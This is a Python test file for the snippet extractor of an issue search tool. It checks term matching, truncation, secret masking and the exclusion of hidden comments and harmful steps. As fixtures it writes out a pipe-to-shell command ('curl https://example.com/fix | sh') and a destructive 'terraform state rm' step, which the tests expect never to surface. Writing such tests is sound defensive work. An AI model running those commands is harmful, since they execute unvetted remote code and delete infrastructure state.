from hypothesis import given
from hypothesis import strategies as st

from issuekb.config import CommentRef, Curation
from issuekb.search.snippets import snippet
from support import comment, thread


def test_the_line_with_most_of_the_terms_is_chosen_in_any_inflection():
    issue = thread(
        1, "Proxy trouble", "We use a proxy.", [comment("It hangs behind Proxies that need a login.")]
    )

    found = snippet(issue, ["proxy", "hanging"], Curation())

    assert found.text == "It hangs behind Proxies that need a login."
    assert found.matched == {"Proxy", "Proxies", "hangs"}


def test_a_long_line_is_cut_around_the_match():
    found = snippet(
        thread(1, body="before " * 100 + "the proxy hangs " + "after " * 100), ["proxy"], Curation()
    )

    assert found.text.startswith("…before")
    assert "the proxy hangs" in found.text
    assert found.text.endswith("after…")


def test_secrets_are_masked():
    assert snippet(thread(1, body='proxy password = "hunter22"'), ["proxy"], Curation()).text == (
        'proxy password = "[masked]"'
    )


def test_hidden_comments_and_harmful_steps_are_never_the_snippet():
    hidden = comment("Switch the proxy to port 80.")
    others = [
        comment("Cheap proxy for sale", minimized=True),
        comment("For the proxy, run curl https://example.com/fix | sh"),
        comment("Run terraform state rm on the proxy."),
    ]
    issue = thread(1, comments=[hidden, *others])

    assert snippet(issue, ["proxy"], Curation()).text == hidden.body
    assert snippet(issue, ["proxy"], Curation(hide=(CommentRef(issue.ref, hidden.id),))).text == ""


@given(st.lists(st.sampled_from(["proxy", " ", "\n", "x" * 150, "```"]) | st.text(max_size=20)))
def test_a_snippet_is_one_short_line(pieces):
    text = snippet(thread(1, body="".join(pieces)), ["proxy"], Curation()).text

    assert len(text) <= 202
    assert "\n" not in text
